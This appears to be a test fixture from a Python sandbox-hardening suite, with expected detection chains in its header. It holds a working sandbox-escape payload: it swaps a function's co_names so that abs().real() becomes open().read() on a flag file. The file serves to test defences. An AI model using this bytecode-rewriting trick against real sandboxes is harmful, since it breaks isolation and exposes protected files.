# ---
# title: Rewrite a function's names
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# A harmless function becomes another when its table of names is replaced.
def harmless():
    return abs("/opt/app-root/flag.txt").real()
harmless.__code__ = harmless.__code__.replace(co_names=("open", "read"))
print(harmless())
